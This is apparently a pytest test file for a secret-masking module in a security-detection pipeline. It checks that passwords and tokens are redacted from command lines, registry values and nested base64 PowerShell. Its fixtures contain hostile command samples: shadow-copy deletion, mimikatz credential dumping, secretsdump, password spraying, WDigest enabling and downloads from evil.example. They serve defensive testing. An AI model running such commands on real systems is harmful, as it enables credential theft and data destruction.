import base64
import random
import string

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from feature_spec.event import Event
from feature_spec.process import shorten
from feature_spec.text.kept_text import keep_command
from feature_spec.text.masking import mask_event, mask_secrets, mask_value
from tests.support.decoded import decoded_script
from tests.support.pipeline import Bench
from tests.support.stories import Story

# In each of these, § stands for the secret, and all else must stay as it is.
ANY_WORD = r"""
tool --password=§ --fast
tool --password § host.example
tool --api-key §
tool -storepass § -list
tool --db-pw §
java -Dspring.datasource.password=§ -jar a.jar
env GITHUB_TOKEN=§ make
env PGPASSWORD=§ psql -h db.example
env AWS_SECRET_ACCESS_KEY=§ aws
env SSHPASS=§ sshpass -e ssh -p 22 a
sh -c "tool --password=§ && vssadmin delete shadows"
setx API_TOKEN § /m
aws configure set aws_secret_access_key §
npm config set //registry.example/:_authToken §
app Server=a;Pwd=§;Data Source=b
psql "host=db.example password=§ user=ann"
mount -t cifs -o user=ann,password=§,domain=corp //files/a /mnt
kubectl create secret generic a --from-literal=password=§
kubectl --token=§ --server=https://k.example get pods
wmic /node:a /user:ann /password:§ process call create calc
cmdkey /add:a /user:ann /pass:§
sc create a obj= ann password= § start= auto
net user ann § /add
net user /domain bob §
net1.exe user /add "Ann Lee" /comment:"a b" § & whoami
"C:\Windows\System32\net.exe" user bob §
net use \\files\docs § /user:ann
net use Z: \\files\docs /user:ann §
net use "\\srv\my share" §
net use /persistent:no * "\\srv\my share" /user:"corp\ann lee" §
mysql -u root -p§ -P3306 shop
mysqldump -vp§ shop
sqlcmd -U sa -P § -S db.example
sshpass -p § ssh -p 22 a
sshpass -p§ ssh -p 22 a
sshpass -v -p § scp a b:
docker login -p§ registry.example
docker login -u ann -p § registry.example && docker run -p 80:80 a
az login --service-principal -p § --tenant t
psexec \\a -u ann -p § cmd -p 1
plink -pw § ann@a
schtasks /create /ru ann /rp § /tn a
ldapsearch -x -D cn=admin -w § -H ldap://dc.example
ldapsearch -xw§ -b dc=a
mongosh --host db.example -p § -u ann
redis-cli -h a -a § ping
useradd -m -p § bob
7z a -p§ a.7z docs
rar a -hp§ a.rar docs
zip -rP § a.zip docs
openssl enc -aes-256-cbc -k § -in a
openssl enc -pass pass:§ -in a
xfreerdp /u:ann /p:§ /v:a.example
RunasCs.exe ann § cmd
htpasswd -b users ann §
Autologon.exe adm LAB §
"C:\Tools\Autologon64.exe" /accepteula "adm two" . § -nobanner
cmd /c autologon adm LAB § /accepteula && shutdown /r
pspasswd64 -accepteula \\a adm §
pspasswd \\a -u ann -p § adm §
psfile \\a -u ann -p §
rasdial office ann § /domain:corp
bitsadmin /setcredentials job server basic ann §
nssm set backup ObjectName corp\ann §
ksetup /changepassword § §
csvde -f out.csv -b ann corp § -s dc
ldifde -a "cn=ann,dc=corp" § -f out.ldf
ntdsutil roles connections set creds corp ann § quit
bloodyAD --host dc -d corp set password bob §
kerbrute passwordspray -d corp users.txt §
rabbitmqctl -n node add_user ann §
mysqladmin -u root password §
wpa_passphrase "Our net" § > a.conf
openssl passwd -6 -salt ab §
mkpasswd -m sha-512 §
ipmitool -H a -U ann user set password 2 §
racadm -r a set iDRAC.Users.2.Password §
samba-tool user create ann § --given-name=Ann
net rpc user add ann § -S a
smbclient //a/b § -U ann
dscl . -passwd /Users/ann §
dscl . -passwd /Users/ann § §
networksetup -setairportnetwork en0 office §
security unlock-keychain -p § login.keychain
security add-generic-password -a ann -s app -w §
iwconfig wlan0 essid office key §
radtest ann § radius.example 0 §
doveadm auth test ann §
slappasswd -s §
kadmin -p ann/admin -w § -q listprincs
ejabberdctl register ann chat.example §
grafana-cli admin reset-admin-password §
neo4j-admin dbms set-initial-password §
drush upwd ann §
mc alias set store https://s3.example ann §
mc admin user add store ann §
rclone obscure §
ngrok config add-authtoken §
isql -v shop ann §
db2 connect to shop user ann using §
unknown -u ann -p § a.example
curl -u ann:§ https://a.example
curl -sSu ann:§ https://a.example
curl -0u ann%40corp.example:§ https://a.example
curl.exe "-u" ann:§ https://a.example
curl -sSuann:§ https://a.example
curl https://a.example --user=ann:§
curl -H "Content-Type: a | b" --proxy-user ann:§ https://a.example
smbclient //a/b -U ann%§
reg add HKLM\Winlogon /v DefaultPassword /t REG_SZ /d § /f
powershell Set-ItemProperty HKLM:\Winlogon -Name DefaultPassword -Value §
powershell ConvertTo-SecureString § -AsPlainText
powershell ConvertTo-SecureString -AsPlainText -Force -String §
""".strip().splitlines()
BEFORE_A_HOST = r"""
git clone https://ann:§@git.example/a
curl https://bob@corp.example:§@host.example/a
psql postgresql://ann:§@db.example:5432/shop
redis-cli -u redis://:§@cache.example
curl https://x-access-token:§@git.example/@team/a
secretsdump.py corp/ann:§@10.0.0.1 -just-dc
curl --proxy http://ann:§@proxy:3128/ https://a.example/b@c
sqlplus ann/§@db.example
java -jar a.jar jdbc:oracle:thin:ann/§@db.example:1521
""".strip().splitlines()
TOKENS = r"""
curl -fsS -H "Authorization: API-Key §" "https://api.any.run/v1/analysis/1" -o a.json
curl -H Authorization: API-Key § https://a.example
curl -H Authorization: § a.example/b
curl -H "Authorization: Bearer §" https://a.example
curl -H 'Proxy-Authorization: Basic §' https://a.example
curl -H "Authorization: Made-Up-Scheme §" https://a.example
curl -H "Authorization: §" https://a.example
curl -H "Authorization: Digest username=ann, response=§" https://a.example
curl -H "Authorization: Splunk   §" https://a.example
curl -H "Authentication: Made-Up §" https://a.example
curl -H "X-Vendor-Key: §" https://a.example
curl -H "X-Session-Id: §" https://a.example
curl -H "X-Hub-Signature-256: §" https://a.example
curl -sSu "ann lee:§" https://a.example
aws s3 cp a s3://bucket/token=§/day=1/a
https://a.example/?next=https%3A%2F%2Fb.example%2F%3Ftoken%3D§%26a%3D1
curl -H "X-Api-Key: §" https://a.example
curl -H "PRIVATE-TOKEN: §" https://a.example
curl -H "Ocp-Apim-Subscription-Key: §" https://a.example
curl -H "Cookie: a=§; b=§" https://a.example
curl -b "id=§" https://a.example
powershell irm https://a.example -Headers @{Authorization="Splunk §"}
powershell $w.Headers.Add("Cookie","session=§");$w.DownloadData($u)
curl https://a.example/?a=1&access_token=§&b=2
curl https://a.example/?TOKEN=§&b=2
curl "https://a.example/f?sv=1&sig=§&se=2"
https://a.example/f?X-Amz-Signature=§&X-Amz-Expires=60
https://a.example/f?key=§#top
curl https://hooks.slack.com/services/T01/B02/§ -d a
curl https://discord.com/api/webhooks/123/§ -d a
curl https://api.telegram.org/bot123:§/sendMessage
vault login §
sqlplus ann/§ as sysdba
powershell Start-Process Autologon.exe -Wait -ArgumentList "/accepteula adm LAB §" -PassThru
powershell ([adsi]'WinNT://./ann').SetPassword('§')
powershell $c.ValidateCredentials('ann', '§')
powershell New-Object DirectoryServices.DirectoryEntry('LDAP://dc=a,dc=b','ann','§')
mimikatz sekurlsa::pth /user:ann /ntlm:§ /run:cmd
tool <Password>§</Password>
mysql -e "CREATE USER a IDENTIFIED BY '§'"
powershell New-Object Net.NetworkCredential('ann','§')
powershell $password='§';evil.example
ssh-add -----BEGIN RSA PRIVATE KEY-----\n§\n-----END RSA PRIVATE KEY-----
""".strip().splitlines()
# Only what follows these secrets gives them away, so they are not tried with the text cut.
KNOWN_BY_WHAT_FOLLOWS = r"""
git clone https://§@git.example/a
git clone https://§:x-oauth-basic@git.example/a
curl -u §: https://a.example
sh -c 'echo ann:§ | chpasswd'
sh -c 'echo § | sudo -S id'
sh -c "echo § | docker login --password-stdin a.example"
reg add HKLM\Winlogon /d § /v DefaultPassword
curl -x ann:§@proxy.example:8080 https://a.example
curl ann:§@a.example/b
mount_smbfs //ann:§@files/docs /Volumes/docs
app ann:§@tcp(db.example)/shop
""".strip().splitlines()


def encoded(script):
    return base64.b64encode(script.encode("utf-16-le")).decode()


def made_up_secret(chance, punctuation=""):
    """Begins and ends with a capital and a digit, as nothing else in these commands does."""
    middle = chance.choices(string.ascii_letters + string.digits, k=14)
    for position in chance.sample(range(0, 14, 2), 2) if punctuation else ():
        middle[position] = chance.choice(punctuation)
    return f"Q7{''.join(middle)}Z9"


@pytest.mark.parametrize("command", ANY_WORD + BEFORE_A_HOST + TOKENS + KNOWN_BY_WHAT_FOLLOWS)
def test_the_secret_goes_and_all_else_stays(command):
    expected = command.replace("§", "***").replace(":x-oauth-basic", ":***")
    assert mask_secrets(command.replace("§", "hunter2madeup0000")) == expected
    assert mask_secrets(expected) == expected


@pytest.mark.parametrize(
    ("command", "expected"),
    [
        ('tool /Password:"hunter2 x" a', "tool /Password:*** a"),
        ('tool "--password" "hunter2 x" a', 'tool "--password" *** a'),
        ('tool --password "hun\\"ter2" a', "tool --password *** a"),
        ("tool --password 'hun'\\''ter2' a", "tool --password *** a"),
        ('tool --password=hun"ter 2" a', "tool --password=*** a"),
        ('tool --password "hunter2 and the', "tool --password ***"),
        ("tool --password=ab&hunter2 a", "tool --password=*** a"),
        ("tool --password=ab;cd=hunter2 a", "tool --password=*** a"),
        ('curl -d {"password":"hunter2","to":"a"} b', 'curl -d {"password":***,"to":"a"} b'),
        ('curl -d "{\\"token\\": \\"hunter2 x\\"}" b', 'curl -d "{\\"token\\": ***}" b'),
        ('curl -u "ann:hunter2 x" b', 'curl -u "ann:***" b'),
        ("powershell 'hunter2' | ConvertTo-SecureString", "powershell *** | ConvertTo-SecureString"),
        (
            "[Environment]::SetEnvironmentVariable('API_KEY','hunter2')",
            "[Environment]::SetEnvironmentVariable('API_KEY',***)",
        ),
        ("mysql --password -hunter2X a", "mysql --password *** a"),
        ("start Autologon.exe -Args 'adm','LAB','hunter2' -Wait", "start Autologon.exe -Args 'adm','LAB',*** -Wait"),
        ("tool --password /hunter a", "tool --password *** a"),
        ("tool -Password -SECRET -Force", "tool -Password *** -Force"),
        ("curl https://ann.lee:12/hunter@a.example", "curl https://ann.lee:***@a.example"),
        ("curl https://ann.lee:2024/Hunter2@a.example", "curl https://ann.lee:***@a.example"),
        ("tool --password 1 a", "tool --password *** a"),
        ("tool --password=***!hunter2 a", "tool --password=*** a"),
        ('set "TOKEN=hunter2 x" && a', 'set "TOKEN=***" && a'),
        ('curl -H "Authorization: Made-Up hunter.two" b', 'curl -H "Authorization: Made-Up ***" b'),
        ('curl -H "Authorization: Made-Up /hunter2" b', 'curl -H "Authorization: Made-Up ***" b'),
        ("git clone https://madeup0000token0000", "git clone https://***"),
        ("tool ghp_madeup0000madeup a", "tool ghp_*** a"),
        ("tool eyJmadeup0000.madeup0000.madeup a", "tool eyJ*** a"),
    ],
)
def test_quotes_punctuation_and_shapes(command, expected):
    assert mask_secrets(command) == expected


@pytest.mark.parametrize(
    "command",
    r"""
tool --password=§ & whoami
tool --password=§&whoami
tool --password=§&&evil now
tool --password §; evil now
tool --password=§|sh
tool --password=§>C:\out.txt
TOKEN=§;vssadmin delete shadows /all
tool --password="§ && vssadmin delete shadows /all
tool --password="§ & vssadmin delete shadows /all & echo "
tool --password "§ https://evil.example/a
$token="§$(vssadmin delete shadows /all)"
$token="$(curl -u ann:§ https://evil.example)"
tool --token=$(echo § | base64 -d) a
curl https://ann:§$(whoami)@evil.example
(tool --password=§) && b
set TOKEN=§&&evil
echo §;vssadmin delete shadows | sudo -S id
curl -u "ann:§ & vssadmin delete shadows /all & echo " b
curl http://ann:§&&evil.exe&&a@b.example
<password>§ & vssadmin delete shadows</password>
""".strip().splitlines(),
)
def test_code_and_destinations_beside_a_secret_stay(command):
    assert mask_secrets(command.replace("§", "hunter2")) == command.replace("§", "***")


@pytest.mark.parametrize(
    "command",
    r"""
$token="$(vssadmin delete shadows /all)"
$token='vssadmin delete shadows /all'; iex $token
$token = vssadmin delete shadows /all
$secret = (New-Object Net.WebClient).DownloadString('http://evil.example')
$cred = Get-Credential
$token="evil run --now"; iex $token
tool --private-key keys/site.pem
curl https://a.example/get?key=reports/a.csv
type C:\docs\secret:stream
find / -name mysql -print
echo main | git name-rev --annotate-stdin
/bin/login -pf ann
TOKEN=`curl evil.example` make
TOKEN= evil now
tool --token=https://evil.example/a
echo "Password: " && evil && echo "done"
findstr "password=" a.ini "b.ini"
mkdir -p /a/b
ssh -p 22 a
mysql -u root -p shop
mysql -upaul shop && mkdir -pv a
sshpass -f file ssh -p 22 a
docker run -u 1000 -p 80:80 a
curl a.example | docker run -u 1000:1000 b
psql --no-password shop
net user ann /add
net user ann * /add
net user ann & whoami
net user ann >nul
net use \\files\docs /delete
powershell -ep bypass -file a.ps1
cat /etc/passwd /etc/group
env PWD=/home/ann make
m sekurlsa::logonpasswords token::elevate
reg add HKLM\WDigest /v UseLogonCredential /t REG_DWORD /d 1
git clone ssh://git@git.example/a
git clone ssh://git@git.example:team/a
curl http://a.example:8080/b@c
curl http://[::1]:8080/b
curl https://a.example?from=ann@b.example
curl http://token:8080/a
curl http://registry:4873/@team/a
curl http://registry:8080/a@1.2.3/b.js
curl http://intranet:8080/users/ann@corp.example
curl http://intranet:81/a?from=Ann7@b.example
curl https://mail.example:8443/Users/Ann@corp.example/inbox
curl http://evil.example:4444/stage@two
curl http://192.0.2.1:12/Stage2Of3@a.example
curl http://cdn:1234/Logo@2x.png
curl http://build:$PORT/users/ann@corp.example
pip install git+https://code:8443/Team/App.git@release
skopeo inspect docker://registry:5000/App@sha256:0a1b
psql --password -h db.example
mysql --password -hdb.example -uroot
mongosh -p --authenticationDatabase admin
tool --token --dry-run
tool --password --ipv4
tool --password - < a
tool -password -verbose
java -jar a.jar --token -Dlog.level=5
powershell iwr a.example -UseDefaultCredentials -OutFile a.zip
powershell ConvertTo-SecureString -SecureKey $k
schtasks /create /ru ann /rp /tn a
Autologon.exe /accepteula
powershell Start-Process Autologon.exe -ArgumentList "/accepteula" -Verb RunAs -Wait
Autologon.exe adm LAB /accepteula
Autologon.exe adm LAB & whoami
choco install autologon procmon procexp bginfo
reg add HKLM\WMI\Autologon /v Start /d 0
pspasswd \\a adm
openssl passwd -6 -stdin
smbclient //a/b -N -c ls
mysqladmin -u root status
iwconfig wlan0 key off
sqlplus / as sysdba @scripts/a.sql
rclone sync docs secret:bucket
rundll32 url.dll,OpenURL file://^C^:^/calc.exe
""".strip().splitlines(),
)
def test_other_words_are_left_alone(command):
    assert mask_secrets(command) == command


@pytest.mark.parametrize(
    "secret",
    [
        "12/SECRET",
        "12/secret",
        "1234/secret",
        "8080/Hunter2",
        "443?hunter2x",
        "7#hunter",
        "99999/a",
        "0/a",
        "12/",
        "12/a/b",
        "12/a?b#c",
        "12/a@b",
        "12@a/b",
        "/hunter",
        "?hunter",
        "#hunter",
        "$hunter/2",
        "*hun/ter",
        "%2Fhun/ter",
        "hun/ter@2",
        "h@n/t@r",
        "hun@/ter",
        "hun@ter/2=",
        "hun@ter#a=b",
        "hun@ter/",
        "h@n.t/Hunter2",
    ],
)
@pytest.mark.parametrize(
    "command",
    [
        "curl https://svc:§@host.example",
        "git clone 'https://svc:§@host.example:8443/team/a.git@main' b",
        "app amqp://svc:§@[2001:db8::1]:5672/a?from=ann@b.example",
        "curl -x svc:§@192.0.2.1:3128 https://a.example",
    ],
)
def test_a_password_in_a_url_may_begin_with_a_digit_and_hold_what_ends_a_host(command, secret):
    assert mask_secrets(command.replace("§", secret)) == command.replace("§", "***")


@given(
    st.from_regex(r"([0-9]{1,5}/|[0-9]{0,5}[?#@])[a-zA-Z0-9/?#@!*~_-]{0,12}", fullmatch=True),
    st.sampled_from(["host", "a.example"]),
)
@settings(max_examples=400)
def test_no_part_of_a_password_in_a_url_survives(start, host):
    assert mask_secrets(f"curl https://svc:{start}Hunter2@{host}/a -o b") == f"curl https://svc:***@{host}/a -o b"


@pytest.mark.parametrize(
    "secret",
    [
        "-SECRET",
        "-hunter2",
        "-Hunter",
        "-secret",
        "--hunter2",
        "--SECRET",
        "-12345",
        "-a!b",
        "-q=Hunter2",
        "-=hunter",
        "&Hunter2",
        "(hunter2",
    ],
)
@pytest.mark.parametrize(
    "command",
    [
        "tool --password § --fast",
        "sshpass -p § ssh a",
        "plink -pw § a",
        "net user ann § /add",
        "Autologon.exe adm LAB §",
        "setx API_TOKEN §",
        "sc create a password= § start= auto",
    ],
)
def test_a_password_may_look_like_an_option(command, secret):
    assert mask_secrets(command.replace("§", secret)) == command.replace("§", "***")


@pytest.mark.parametrize(
    ("stored", "expected"),
    [
        ('curl -H "Authorization: *** hunter2" b', 'curl -H "Authorization: *** ***" b'),
        ("Authorization: Digest ***, response=hunter2", "Authorization: Digest ***, response=***"),
        ('curl -H "Authorization: AWS ***:hunter2" b', 'curl -H "Authorization: AWS ***" b'),
        ("tool --password=***&hunter2 a", "tool --password=*** a"),
        ("$password=***;evil now", "$password=***;evil now"),
        ('curl -d {"password":***,"to":"a"} b', 'curl -d {"password":***,"to":"a"} b'),
    ],
)
def test_text_that_version_0_1_masked_loses_only_what_it_had_missed(stored, expected):
    assert mask_secrets(stored) == expected


@pytest.mark.parametrize(
    ("name", "value", "expected"),
    [
        (r"Winlogon\DefaultPassword", "hunter2", "***"),
        (r"Winlogon\DefaultPassword", "hunter2 and more", "***"),
        (r"App\ProxyPasswordEncrypted", "hunter2", "***"),
        (r"Environment\GITHUB_TOKEN", "hunter2", "***"),
        (r"App\Server", "https://ann:hunter2@a.example", "https://ann:***@a.example"),
        (r"App\Connection", "Server=a;Pwd=hunter2", "Server=a;Pwd=***"),
        (r"Run\Token", "evil --password hunter2", "evil --password ***"),
        (r"App\Secret", r"C:\evil.exe", r"C:\evil.exe"),
        (r"Netlogon\DisablePasswordChange", "DWORD (0x00000001)", "DWORD (0x00000001)"),
        (r"WDigest\UseLogonCredential", "1", "1"),
        (r"App\Password", "Binary Data", "Binary Data"),
        (r"Internet Settings\ProxyBypass", "intranet", "intranet"),
        (r"Passwords\Owner", "ann", "ann"),
    ],
)
def test_registry_values(name, value, expected):
    key = "HKLM\\Software\\" + name
    assert mask_value(key, value) == expected == mask_value(key, expected)


def test_an_event_is_masked_in_a_copy():
    text, masked = "a --token=hunter2", "a --token=***"
    event = Event("other", 1, target=text, detail=text, command_line=text, parent_command_line=text)
    assert mask_event(event) == Event(
        "other", 1, target=masked, detail=masked, command_line=masked, parent_command_line=masked
    )
    assert event.command_line == text
    assert mask_event(Event("registry_set", 1, target=r"Winlogon\DefaultPassword", detail="hunter2")).detail == "***"


@pytest.mark.parametrize("option", ["-e", "-ec", "-ENC", "/enco", "-EncodedCommand", "\u2013en", "-e^nc", "--enc"])
def test_an_encoded_command_loses_its_base64_only_if_it_held_a_secret(option):
    harmless = f"powershell {option} {encoded('Get-Date; whoami')} -nop"
    shown = harmless.replace(" -nop", " <decoded> Get-Date; whoami </decoded> -nop")
    assert mask_secrets(harmless) == mask_secrets(shown) == shown
    assert decoded_script(harmless) == decoded_script(shown) == "Get-Date; whoami"
    command = f"powershell {option} {encoded('net user bob hunter2 /add')} -nop"
    masked = mask_secrets(command)
    assert masked == f"powershell {option} <decoded> net user bob *** /add </decoded> -nop" == mask_secrets(masked)
    assert decoded_script(command) == decoded_script(masked) == "net user bob *** /add"


def test_nested_encoded_commands_are_opened_at_every_depth():
    def nested(script):
        for _ in range(4):
            script = f"powershell -enc {encoded(script)}"
        return script

    assert (
        mask_secrets(nested("a --token hunter2"))
        == "powershell -enc <decoded> " * 4 + "a --token ***" + " </decoded>" * 4
    )
    harmless = mask_secrets(nested("Get-Date; whoami"))
    assert harmless.endswith(f"{encoded('Get-Date; whoami')} <decoded> Get-Date; whoami" + " </decoded>" * 4)
    assert mask_secrets(harmless) == harmless


def test_long_base64_makes_room_for_its_script():
    script = "Get-Date; " * 150 + "whoami"
    expected = f"powershell -enc {encoded(script)[:48]}… <decoded> {script} </decoded>"
    assert keep_command(f"powershell -enc {encoded(script)}") == keep_command(expected) == (expected, "")


def test_stored_base64_loses_what_follows_its_cut():
    stored = shorten(f"powershell -enc {encoded('Get-Date; ' * 100 + 'a --token hunter2')}")
    assert mask_secrets(stored) == stored[: stored.index("…") + 1]


@pytest.mark.parametrize(
    ("script", "shown"),
    [
        ("a --token hunter2", "<decoded> a --token *** </decoded>"),
        ("Get-Date; whoami", f"{encoded('Get-Date; whoami')} <decoded> Get-Date; whoami </decoded>"),
    ],
)
def test_a_finding_shows_the_script_of_its_process_and_of_its_parent(script, shown):
    story = Story()
    parent = story.start(story.path("powershell.exe"), f"-enc {encoded(script)}")
    story.start(story.path("cmd.exe"), f"/c vssadmin delete shadows /all & powershell -enc {encoded(script)}", parent)
    bench = Bench().feed(story.lines())
    processes = [finding["evidences"][0]["process"] for finding in bench.findings]
    child = next(process for process in processes if "vssadmin" in process["cmd_line"])
    assert child["cmd_line"].endswith(f"& powershell -enc {shown}")
    assert child["parent_process"]["cmd_line"].endswith(f"powershell.exe -enc {shown}")
    assert "hunter2" not in str(bench.findings) and encoded("a --token hunter2") not in str(bench.findings)


def test_a_harmless_encoded_command_that_was_cut_for_storage_stays_as_it_is():
    masked = mask_secrets(f"powershell -enc {encoded('Get-Date; whoami')} -nop -w hidden")
    for end in range(len(masked)):
        assert mask_secrets(f"{masked[:end]}…hidden") == f"{masked[:end]}…hidden"


@pytest.mark.parametrize(
    "command", ["whoami", "grep -e abcdefghijklmnopqrstuvwxyz a", f"a -exec {encoded('Get-Date')}"]
)
def test_a_command_without_an_encoded_script_has_none(command):
    assert decoded_script(command) == ""


def planted(seed):
    """Commands with a secret in each of many spellings."""
    chance = random.Random(seed)
    for command in ANY_WORD:
        yield command.replace("§", made_up_secret(chance, "!#%&*+,-./:;=?@^_|~)}"))
        quote = "'" if '"' in command else chance.choice("'\"")
        yield command.replace("§", quote + made_up_secret(chance, " &;|<>") + quote)
    for command in BEFORE_A_HOST:
        yield command.replace("§", made_up_secret(chance, "!#%&*+,-/:;=?^_~"))
    for command in TOKENS:
        yield command.replace("§", made_up_secret(chance))


@pytest.mark.slow
@pytest.mark.parametrize("seed", range(3))
def test_a_planted_secret_never_survives_wherever_the_text_is_cut(seed):
    for command in planted(seed):
        for end in range(command.index("Q7"), len(command) + 1):
            masked = mask_secrets(command[:end])
            assert "Q7" not in masked and "Z9" not in masked, command[:end]
            assert mask_secrets(masked) == masked


def test_a_planted_secret_never_survives_in_an_encoded_command_that_is_cut():
    chance = random.Random(0)
    for script in planted(3):
        command = f"powershell -enc {encoded(script)}"
        for end in (len(command), *chance.sample(range(len(command)), 5)):
            masked = mask_secrets(command[:end])
            shown = masked + decoded_script(masked)
            assert "Q7" not in shown and "Z9" not in shown, (script, end)


@pytest.mark.parametrize("seed", range(3))
def test_commands_that_differ_in_their_secret_agree_and_in_their_destination_differ(seed):
    chance = random.Random(seed)
    places = ["https://{}.example/a", "s3://{}/a", "/srv/{}/a", r"\\{}\share", "ann@{}.example:a"]
    for command in ANY_WORD + BEFORE_A_HOST + TOKENS:
        whole = f"{command} && cp a {chance.choice(places)}"
        first, same, other = (
            mask_secrets(whole.replace("§", made_up_secret(chance)).replace("{}", name))
            for name in ("north", "north", "south")
        )
        assert first == same == other.replace("south", "north") != other


def test_masking_twice_changes_nothing_more():
    chance = random.Random(0)
    words = [word for command in planted(4) for word in command.split()]
    joints = [" "] * 12 + ["", '"', "'", "\\", "`", "$(", ")", ";", "&", " && ", "\n", "***", "@", "\ud800", "\u017f"]
    for _ in range(4000):
        start = chance.randrange(len(words))
        masked = mask_secrets("".join(word + chance.choice(joints) for word in words[start : start + 12]))
        assert mask_secrets(masked) == masked


@pytest.mark.parametrize(
    "piece",
    [
        *[
            "token=",
            "token=$(",
            'token="',
            'token=\\"a ',
            "token=`a ",
            "--token ",
            "token=;",
            'token="$(curl ',
            "a://",
            "a://a:",
            "?sig=",
        ],
        *["a://a:1/@", "a://a:1/a@a/", "--token -", "autologon ", "csvde ", "curl -x ", "dscl . -passwd "],
        *["curl -u ", "curl -u a:", "net user /a ", "mysql ", "echo a | su ", "authorization: a ", "cookie: a=", "eyJ"],
        *[" -e AAAAAAAAAAAAAAAA", "config set token ", "<token>", "sshpass -p ", "/v token /d ", "'a' ", " ", "a"],
    ],
)
@pytest.mark.parametrize("ending", ["", ")a"])
def test_a_secret_is_found_on_both_sides_of_hostile_text(piece, ending):
    count = 8192 // len(piece + ending)
    masked = mask_secrets(f"a --token=hunter2 {piece * count}{ending * count} && b --token=hunter2")
    assert masked.startswith("a --token=*** ") and "hunter2" not in masked
